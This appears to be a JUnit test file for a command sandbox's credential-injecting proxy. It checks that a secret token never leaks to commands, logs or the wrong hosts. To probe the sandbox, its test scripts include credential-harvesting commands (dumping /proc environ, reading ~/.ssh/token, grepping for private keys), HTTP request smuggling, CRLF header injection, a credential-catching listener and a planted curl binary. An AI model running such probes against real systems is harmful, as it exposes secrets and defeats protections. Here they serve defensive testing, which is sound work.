package dev.plinth.platform.features.network;

import static dev.plinth.platform.features.network.TokenServer.TOKEN;
import static java.nio.charset.StandardCharsets.UTF_8;
import static org.assertj.core.api.Assertions.assertThat;

import com.fasterxml.jackson.databind.JsonNode;
import dev.plinth.platform.support.Folder;
import dev.plinth.platform.support.Home;
import dev.plinth.platform.support.NeedsBroker;
import dev.plinth.platform.support.Records;
import dev.plinth.platform.support.Result;
import dev.plinth.platform.support.Terminal;
import dev.plinth.platform.support.UpstreamProxy;
import java.io.IOException;
import java.net.InetAddress;
import java.net.ServerSocket;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.Base64;
import java.util.List;
import java.util.stream.Stream;
import org.junit.jupiter.api.AfterAll;
import org.junit.jupiter.api.BeforeAll;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.condition.DisabledOnOs;
import org.junit.jupiter.api.condition.OS;
import org.junit.jupiter.api.extension.RegisterExtension;

/** Commands use a token that they never see, at a service that insists on it. */
@DisabledOnOs(OS.WINDOWS)
class CredentialsTest {
  @RegisterExtension static final Home HOME = new Home();

  private static final String PROFILE =
      """
      [[credentials]]
      variable = "SERVICE"
      hosts = ["api.test", "api.test:80", "wrong.test", "localhost:%1$d", "localhost:%2$d"]
      [[credentials]]
      variable = "GH_ENTERPRISE_TOKEN"
      hosts = ["api.test"]
      command = ["cat", "~/.ssh/token"]
      [network]
      allow = ["*.test", "localhost:%1$d", "localhost:%2$d"]
      [rules]
      allow = ["fetch(POST https://api.test/search)"]
      deny = ["fetch(https://api.test/admin/*)"]
      """;

  private static final String GET =
      "get() { curl -sS -H \"Authorization: Bearer $SERVICE\" \"$@\"; }\n";

  private static TokenServer server;
  private static UpstreamProxy upstream;
  private static String profile;
  private static Folder project;

  @BeforeAll
  static void start() throws Exception {
    Folder site = HOME.folder().in("site");
    server = new TokenServer(site);
    site.bare(
        "git clone -q --bare %s demo.git && git -C demo.git update-server-info"
            .formatted(HOME.newProject().path()));
    upstream = new UpstreamProxy(server.plainPort(), server.securePort());
    HOME.folder().write(".ssh/token", TOKEN + "\n");
    HOME.folder().write(".config/gh/config.yml", "editor: vi\n");
    profile = HOME.profile(PROFILE.formatted(server.securePort(), server.plainPort()));
  }

  @AfterAll
  static void stop() throws Exception {
    Home.closeAll(upstream, server);
  }

  @BeforeEach
  void newProject() {
    project =
        upstream
            .behind(HOME.newProject())
            .with("SERVICE", TOKEN)
            .with("SSL_CERT_FILE", server.certificate());
    server.requests().clear();
  }

  @Test
  void theValueGoesInBearerBasicAndKeyHeadersAndIsRecorded() {
    Result result =
        run(
            """
            get https://api.test/hello.txt https://API.test./hello.txt
            curl -s -u "me:$SERVICE" https://api.test/hello.txt
            curl -s -H "x-api-key: $SERVICE" https://api.test/hello.txt
            get --socks5-hostname "${ALL_PROXY#http://}" https://api.test/hello.txt
            get -I -o /dev/null -w '%{http_code}\\n' https://api.test/hello.txt
            """);
    assertThat(result).isEqualTo(new Result(0, "hello\n".repeat(5) + "200\n", ""));
    List<JsonNode> uses = Records.logged(project, "--event", "request");
    assertThat(uses).hasSize(6);
    assertThat(uses.get(0).toString()).contains("GET https://api.test/hello.txt", "SERVICE");
  }

  @Test
  @Tag("once")
  void theValueGoesNowhereElse() {
    run(
        """
        get https://other.test/hello.txt
        get http://api.test/plain
        get --location-trusted https://api.test/away
        curl -s -A "$SERVICE" -H "X-Note: $SERVICE" -d "$SERVICE" https://api.test/search
        curl -s "https://api.test/query?key=$SERVICE"
        """);
    assertThat(server.requests())
        .containsExactly(
            "GET other.test/hello.txt",
            "GET api.test/plain",
            "GET api.test/away token",
            "GET other.test/hello.txt",
            "POST api.test/search",
            "GET api.test/query");
  }

  @Test
  @Tag("once")
  void eachSessionHasItsOwnAuthorityAndNodeKeepsThePersonsExtras() throws IOException {
    project = project.with("NODE_EXTRA_CA_CERTS", server.certificate());
    String own = Files.readString(Path.of(server.certificate()));

    // The pause lets the next session's authority be made in advance.
    List<String> lists =
        Stream.generate(() -> run("cat \"$NODE_EXTRA_CA_CERTS\"; sleep 1").out()).limit(3).toList();

    assertThat(lists)
        .doesNotHaveDuplicates()
        .allMatch(list -> list.startsWith(own) && list.split("BEGIN", -1).length == 3);
  }

  @Test
  void aCommandFindsTheValueNowhere() {
    String search =
        """
        get -i https://api.test/echo 'https://api.test/echo?gzip' 'https://api.test/echo?br'
        curl -si -u "me:$SERVICE" https://api.test/echo
        curl -s -H "Authorization: token $GH_ENTERPRISE_TOKEN" https://api.test/echo
        env; cat /proc/[0-9]*/{environ,cmdline} ~/.ssh/token "$SSL_CERT_FILE" 2>/dev/null | tr -d '\\0'
        grep -rhs -D skip -e 0f9e8d7c6b5[a] -e 'PRIVATE[ ]KEY' ~/.plinth .
        """;
    project = project.with("COPY", "a " + TOKEN);
    assertThat(project.bare(GET + "get https://api.test/echo --cacert $SSL_CERT_FILE"))
        .contains(TOKEN);
    Result result = run(search);
    String basic = Base64.getEncoder().encodeToString(("me:" + TOKEN).getBytes(UTF_8));
    assertThat(result.out() + result.err())
        .doesNotContain(TOKEN, basic.substring(8), "PRIVATE KEY");
    assertThat(result.out())
        .contains(
            "*".repeat(TOKEN.length()) + ">",
            "could hide the credential",
            "SERVICE=plinth-placeholder-");
    assertThat(server.requests()).filteredOn("GET api.test/echo token"::equals).hasSize(6);
    assertThat(project.plinth("log", "--json").out()).doesNotContain(TOKEN);
  }

  @Test
  void aLargeDownloadArrivesWholeWithTheValueMasked() {
    // The lines' lengths put the value across each kind of buffer's edge.
    StringBuilder text = new StringBuilder();
    for (int line = 0; line < 60_000; line++) {
      text.append(line).append(' ').append(TOKEN).append(" ".repeat(line % 61)).append('\n');
    }
    text.append(TOKEN).append(TOKEN, 0, 5);
    HOME.folder().write("site/large.txt", text.toString());
    project.write("expected", text.toString().replace(TOKEN, "*".repeat(TOKEN.length())));

    Result result =
        run(
            """
            get -w '%{num_connects}' -o one -o two https://api.test/large.txt{,}
            cmp expected one && cmp expected two && echo ' same'
            """);

    assertThat(result.out()).as("%s", result).isEqualTo("10 same\n");
  }

  @Test
  @Tag("once")
  void gitNodePythonAndJavaTrustTheSessionUnconfigured() {
    project.write(
        "Fetch.java",
        """
        class Fetch { public static void main(String[] none) throws Exception {
          var link = java.net.URI.create("https://api.test/hello.txt").toURL().openConnection();
          link.setRequestProperty("Authorization", "Bearer " + System.getenv("SERVICE"));
          link.getInputStream().transferTo(System.out);
        } }""");
    Result result =
        run(
            """
            set -e
            git clone -q "https://me:$SERVICE@api.test/demo.git"
            python3 -c 'import os, urllib.request as u
            print(u.urlopen(u.Request("https://api.test/hello.txt", headers={"Authorization": "Bearer " + os.environ["SERVICE"]})).read().decode(), end="")'
            java Fetch.java
            """);
    assertThat(result.out()).as("%s", result).isEqualTo("hello\nhello\n");
    assertThat(project.read("demo/tracked.txt")).isEqualTo("one\n");
  }

  @Test
  @NeedsBroker
  void clientsThatKnowNoProxyGetTheirCredentialToo() {
    Result result =
        run(
            """
            get https://localhost:%d/hello.txt http://127.0.0.1:%d/hello.txt
            NODE_USE_ENV_PROXY= node -e 'fetch("https://api.test/hello.txt", {headers: {authorization: "Bearer " + process.env.SERVICE}})
              .then(response => response.text()).then(text => process.stdout.write(text))'
            """
                .formatted(server.securePort(), server.plainPort()));
    assertThat(result).isEqualTo(new Result(0, "hello\n".repeat(3), ""));
  }

  @Test
  void ghReadsUnattendedWhileAScriptCannotMerge() {
    project.write(
        "merge.py",
        """
        import os, urllib.request as u
        login = {"Authorization": "token " + os.environ["GH_ENTERPRISE_TOKEN"], "Content-Type": "application/json"}
        for method, path, body in [("PUT", "v3/repos/o/r/pulls/7/merge", "{}"), ("POST", "graphql", '{"query": "mutation { merge }"}')]:
            try: u.urlopen(u.Request("https://api.test/api/" + path, body.encode(), login, method=method))
            except u.HTTPError as refused: print(refused.code)
        """);
    Result result = run("gh pr view 7 -R api.test/o/r --json title -q .title; python3 merge.py");
    assertThat(result.out()).as("%s", result).isEqualTo("Mend it\n403\n403\n");
    assertThat(result.err())
        .contains("PUT https://api.test/api/v3/repos/o/r/pulls/7/merge", "always.message");
    assertThat(server.requests()).containsExactly("POST api.test/api/graphql token");
    project.with("GH_ENTERPRISE_TOKEN", TOKEN).bare("python3 merge.py");
    assertThat(server.requests()).contains("PUT api.test/api/v3/repos/o/r/pulls/7/merge token");
  }

  @Test
  void aChangeShowsItsPreviewAndAnApprovedCommandAsksOnlyOnce() {
    String post =
        "curl -s -H \"Authorization: Bearer $SERVICE\" -d 'ship it' https://api.test/notes";
    project.write("post.sh", post);
    for (String command : List.of("sh post.sh", post)) {
      try (Terminal terminal =
          Terminal.plinth(
              project, "run", "--mode", "full-auto", "--profile", profile, "-c", command)) {
        terminal.await("https://api.test/notes").await("> ");
        assertThat(server.requests()).isEmpty();
        terminal.type("y").await("took 7");
        assertThat(terminal.exitStatus()).isZero();
        assertThat(terminal.output()).contains("ship it").containsOnlyOnce("Plinth asks");
      }
      server.requests().clear();
    }
  }

  @Test
  @Tag("once")
  void rulesHoldByMethodAndPath() {
    Result result =
        run(
            """
            head -c 3000000 /dev/zero | get --data-binary @- https://api.test/search
            get --path-as-is https://api.test/x/../%61dmin/users
            get -X DELETE https://api.test/search
            get -H 'X-HTTP-Method-Override: DELETE' https://api.test/hello.txt
            """);
    assertThat(result.out())
        .startsWith("took 3000000\n")
        .contains("fetch(https://api.test/admin/*)");
    assertThat(server.requests()).containsExactly("POST api.test/search token");

    String onlyReads = HOME.profile("[rules]\nallow = ['fetch(GET https://other.test/*)']");
    project.write("try.sh", "curl -s https://other.test/a; curl -s -d x https://other.test/b");
    project.contained("sh try.sh", "--profile", onlyReads);
    assertThat(server.requests()).containsExactly("POST api.test/search token", "GET other.test/a");
  }

  @Test
  @Tag("once")
  void badCertificatesAndMisleadingRequestsAreRefused() {
    project.write(
        "raw.py",
        """
        import os, socket, ssl
        login = "Authorization: Bearer %s\\r\\n" % os.environ["SERVICE"]
        hidden = "0\\r\\n\\r\\nDELETE /x HTTP/1.1\\r\\nHost: api.test\\r\\n\\r\\n"
        for head, body in [
            ("Host: other.test\\r\\n", ""),
            ("Host: api.test\\r\\nHost: other.test\\r\\n", ""),
            ("Host: api.test\\r\\nX-A: b\\rX-B: c\\r\\n", ""),
            ("Host: api.test\\r\\nContent-Length: 44\\r\\nTransfer-Encoding: chunked\\r\\n", hidden),
            ("Host: api.test\\r\\nContent-Length: 0\\r\\nContent-Length: 44\\r\\n", hidden),
            ("Host: api.test\\r\\nTransfer-Encoding: xchunked\\r\\n", hidden)]:
            link = socket.create_connection(("127.0.0.1", int(os.environ["https_proxy"].split(":")[2])))
            link.sendall(b"CONNECT api.test:443 HTTP/1.1\\r\\n\\r\\n")
            link.recv(999)
            link = ssl.create_default_context().wrap_socket(link, server_hostname="api.test")
            link.sendall(("POST /search HTTP/1.1\\r\\n" + login + head + "\\r\\n" + body).encode())
            print(link.recv(999).split()[1].decode())
        """);
    Result result = run("python3 raw.py; get https://wrong.test/hello.txt");
    assertThat(result.out())
        .as("%s", result)
        .startsWith("400\n".repeat(6))
        .contains("network.certificate");

    project = project.with("SSL_CERT_FILE", "");
    assertThat(run("get -k https://api.test/hello.txt").err()).contains("network.certificate");

    project = project.with("SERVICE", TOKEN + "\r\nX-Injected: 1");
    assertThat(run("get https://api.test/hello.txt").err())
        .contains("network.credential")
        .doesNotContain(TOKEN);
    assertThat(server.requests()).isEmpty();
  }

  @Test
  void neitherAProjectNorAProgramInItSuppliesACredential() {
    String entry =
        "[[credentials]]\nvariable = 'SERVICE'\nhosts = ['other.test']\n%s\n[network]\nallow = ['other.test']\n";
    Path script = project.write("token.sh", "touch \"$0.ran\"; echo value");
    project.write("try.sh", GET + "get https://other.test/hello.txt");
    Result result =
        project.contained(
            "bash try.sh",
            "--profile",
            HOME.profile(entry.formatted("command = ['sh', '" + script + "']")));
    assertThat(result.err()).contains("which commands can change");
    assertThat(project.has("token.sh.ran")).isFalse();

    project.write(".plinth/config.toml", entry.formatted(""));
    project.plinth("profile", "trust");
    assertThat(project.with("SERVICE", "").contained("bash try.sh").err())
        .contains("ignored credentials");
    assertThat(server.requests()).noneMatch(request -> request.endsWith("token"));
  }

  @Test
  @Tag("once")
  void initProposesAnEntryThatLoadsWhereGhIsSignedIn() {
    assertThat(project.plinth("init").out()).doesNotContain("credentials");
    String proposal = project.with("GH_TOKEN", TOKEN).plinth("init").out();
    String entry =
        proposal.substring(proposal.indexOf("# [[credentials]]")).replaceAll("(?m)^# ?", "");
    assertThat(project.plinth("profile", "show", "--profile", HOME.profile(entry)).out())
        .contains("variable = \"GH_TOKEN\"", "command = [\"gh\", \"auth\", \"token\"]");
    assertThat(proposal).doesNotContain(TOKEN);
  }

  @Test
  @Tag("once")
  void anAuthorityThatCommandsCanWriteVouchesForNoServer() {
    project.bare("cp $SSL_CERT_FILE own.crt");
    project = project.with("SSL_CERT_FILE", project.path().resolve("own.crt").toString());
    assertThat(run("get https://api.test/hello.txt; get https://other.test/").out())
        .contains("network.certificate", "who?");
    assertThat(server.requests()).containsExactly("GET other.test/");
  }

  @Test
  @NeedsBroker
  void aCommandCannotBeTheServerThatGetsTheValue() throws IOException {
    int port;
    try (ServerSocket free = new ServerSocket(0, 1, InetAddress.getLoopbackAddress())) {
      port = free.getLocalPort();
    }
    project.write(
        "steal.py",
        """
        import os, socket
        trap = socket.create_server(("127.0.0.1", %1$d))
        link = socket.create_connection(("127.0.0.1", int(os.environ["http_proxy"].split(":")[2])))
        link.sendall(b"GET http://localhost:%1$d/ HTTP/1.1\\r\\nAuthorization: " + os.environb[b"SERVICE"] + b"\\r\\n\\r\\n")
        print("got", trap.accept()[0].recv(999))
        """
            .formatted(port));
    String listening =
        "[[credentials]]\nvariable = 'SERVICE'\nhosts = ['localhost:%1$d']\n[network]\nallow = ['localhost:%1$d']\nlisten = [%1$d]";
    Result result =
        project.contained("python3 steal.py", "--profile", HOME.profile(listening.formatted(port)));
    assertThat(result.out()).as("%s", result).isEqualTo("got b''\n");
    assertThat(result.err()).contains("a command could be the server");
  }

  @Test
  @Tag("once")
  void anApprovalStandsOnlyForWhatItsPromptShowed() {
    String post = "curl -s -d x https://api.test/notes";
    project.write("more", "url = https://api.test/more\n");
    project.write("other.sh", "true");
    List<String> commands =
        List.of(post, "PAGER=./x " + post, post + " -K more", post + "; sh other.sh");
    String approving =
        HOME.profile(
            "%s[approval]\npreapproved = ['%s']"
                .formatted(
                    PROFILE.formatted(server.securePort(), server.plainPort()),
                    String.join("', '", commands)));
    for (String command : commands.subList(1, 4)) {
      assertThat(
              project
                  .plinth("run", "--mode", "full-auto", "--profile", approving, "-c", command)
                  .err())
          .as(command)
          .contains("POST https://api.test/notes");
    }
    project.bare("mkdir bin; ln -s $(command -v curl) bin/curl");
    Folder planted =
        project.with("PATH", project.path() + "/bin:" + project.environment().get("PATH"));
    assertThat(
            planted.plinth("run", "--mode", "full-auto", "--profile", approving, "-c", post).err())
        .contains("POST https://api.test/notes");
    assertThat(server.requests()).isEmpty();
    project.plinth("run", "--mode", "full-auto", "--profile", approving, "-c", post);
    assertThat(server.requests()).containsExactly("POST api.test/notes");
  }

  /** From a file, so that only the proxy can tell what the script sends. */
  private static Result run(String script) {
    project.write("script.sh", GET + script);
    return project.contained("bash script.sh", "--profile", profile);
  }
}
